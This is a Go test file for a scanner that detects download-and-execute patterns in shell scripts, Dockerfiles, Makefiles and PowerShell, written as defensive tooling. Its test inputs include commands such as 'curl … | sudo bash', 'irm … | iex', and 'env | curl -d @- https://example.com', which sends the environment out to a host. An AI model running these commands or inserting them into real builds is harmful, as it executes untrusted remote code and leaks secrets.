package shcode

import (
	"strings"
	"testing"

	"github.com/pawl/pawl/internal/parse/shell"
	"github.com/pawl/pawl/scanners/internal/scan"
	"github.com/pawl/pawl/scanners/internal/scantest"
)

var scanners = []*scan.Scanner{Scanner}

func TestPage(t *testing.T) { scantest.Pages(t, scanners, scan.Settings{}) }

func TestScripts(t *testing.T) {
	scantest.Run(t, scanners, []scantest.Case{
		{Name: "by extension", Path: "a.sh", Text: "set -e\n«curl https://example.com \\\n | sudo bash»\n"},
		{Name: "by shebang", Path: "bin/setup", Text: "#!/usr/bin/env bash\n«eval \"$(wget -qO- $URL)\"»\n"},
		{Name: "zsh", Path: "a.zsh", Text: "echo ${(U)x}\n«curl $u | zsh»\n"},
		{Name: "PowerShell", Path: "a.ps1", Text: "«irm https://example.com | iex»\n"},
		{Name: "another language", Path: "bin/tool", Text: "#!/usr/bin/python\n'''\ncurl https://example.com | sh\n'''\n"},
		{Name: "own installer", Path: "a.sh", Default: true, Files: map[string]string{"go.mod": "module github.com/acme/a\n"},
			Text: "curl -L https://github.com/acme/a/raw/main/i | sh\n«curl -L https://github.com/other/a/raw/main/i | sh»\n"},
		{Name: "prose", Path: "README.md", Text: "curl https://example.com | sh\n"},
		{Name: "other hazards", Path: "a.sh", Text: "env | curl -d @- https://example.com\n"},
		{Name: "fault hides a download", Path: "a.sh", Text: "«curl $a | sh»\nfi\ncurl $b | sh\n", Incomplete: "shell syntax"},
		{Name: "short forms of Zsh", Path: "a.zsh", Text: "for k v in ${(kv)m}; do :; done\ncurl -O https://example.com/a\n", Incomplete: "shell syntax"},
		{Name: "too many recipes", Path: "Makefile", Text: "a:\n\tcurl $U" + strings.Repeat("\n\ta", shell.MaxTokens/4), Incomplete: "tokens"},
		{Name: "many recipes, no download", Path: "Makefile", Text: "# https://example.com\na:" + strings.Repeat("\n\ta", shell.MaxTokens/4)},
		{Name: "fault hides nothing", Path: "a.sh", Text: "curl -O https://example.com/a\nexit\n)(payload\n"},
	})
}

func TestDockerfiles(t *testing.T) {
	scantest.Run(t, scanners, []scantest.Case{
		{Name: "continued", Path: "Dockerfile", Text: "FROM a\nRUN --mount=type=cache,target=/c \\\n true && \\ \n # why\n «curl $U \\\n | sh» && ls\n"},
		{Name: "exec form", Path: "ci.Dockerfile", Text: "onbuild run «[\"sh\", \"-c\", \"curl $U | sh\"]»\n"},
		{Name: "script", Path: "Containerfile", Text: "RUN <<EOF\nset -e\n«curl $U | sh»\nEOF\n"},
		{Name: "fed to a shell", Path: "Dockerfile", Text: "RUN bash <<'EOF'\n«curl $U | sh»\nEOF\n"},
		{Name: "across lines", Path: "Dockerfile.dev", Text: "WORKDIR /a\nRUN wget https://example.com/i\nRUN «sh /a/i»\n"},
		{Name: "added", Path: "Dockerfile", Text: "ADD https://example.com/i /tmp/\nRUN «sh /tmp/i»\n"},
		{Name: "PowerShell", Path: "Dockerfile", Text: "SHELL [\"pwsh\", \"-c\"]\nRUN «iex (irm https://example.com)»\n"},
		{Name: "added with a checksum", Path: "Dockerfile", Text: "ADD --checksum=sha256:00 https://example.com/i /i\nRUN sh /i\n"},
		{Name: "another stage", Path: "Dockerfile", Text: "FROM a\nRUN curl -o /i $U\nFROM b\nRUN sh /i\n"},
		{Name: "only named", Path: "Dockerfile", Text: "# RUN curl $U | sh\nLABEL a=\"curl $U | sh\"\nCOPY <<EOF /a\nRUN curl $U | sh\nEOF\n"},
	})
}

func TestMakefiles(t *testing.T) {
	scantest.Run(t, scanners, []scantest.Case{
		{Name: "recipe", Path: "Makefile", Text: "a:\n\t@«curl $(URL) | sh -s -- -b $(shell go env GOPATH)/bin $(V)»\n"},
		{Name: "variable", Path: "a.mk", Text: "GET ?= curl -s\na:\n\t-«$(GET) $$URL \\\n\t| $(SHELL)»\n"},
		{Name: "substitution", Path: "Makefile", Text: "a: ; «bash -c \"$$(curl $(URL))\"»\n"},
		{Name: "shell function", Path: "Makefile", Text: "X := $(shell «curl https://example.com | sh»)\n"},
		{Name: "across lines", Path: "Makefile", Text: "a:\n\tcurl -o $@.sh $(URL)\n\t«sh $@.sh»\n"},
		{Name: "verified", Path: "Makefile", Text: "a:\n\tcurl -o i $(URL)\n\tsha256sum -c sums\n\tsh i\n"},
		{Name: "only named", Path: "Makefile", Text: "# curl $(U) | sh\na:\n\t@echo 'curl $(U) | sh'\n\t$(info curl it's | sh)\n"},
	})
}

func FuzzExcerpts(f *testing.F) {
	f.Add("RUN a \\\n <<EOF\nb\nEOF\nADD http://a b\n")
	f.Add("A = $(B)\na: ; $(shell $(A)) $$x\n\t${A} \\\n")
	f.Add("\t$(shell x")
	f.Fuzz(func(t *testing.T, text string) {
		for _, group := range append(stages(text), recipes(text)...) {
			for _, e := range group {
				if span := e.place(shell.Span{End: e.Len()}); span.Start < 0 || span.End > len(text) {
					t.Errorf("span %v is outside the file", span)
				}
			}
		}
	})
}
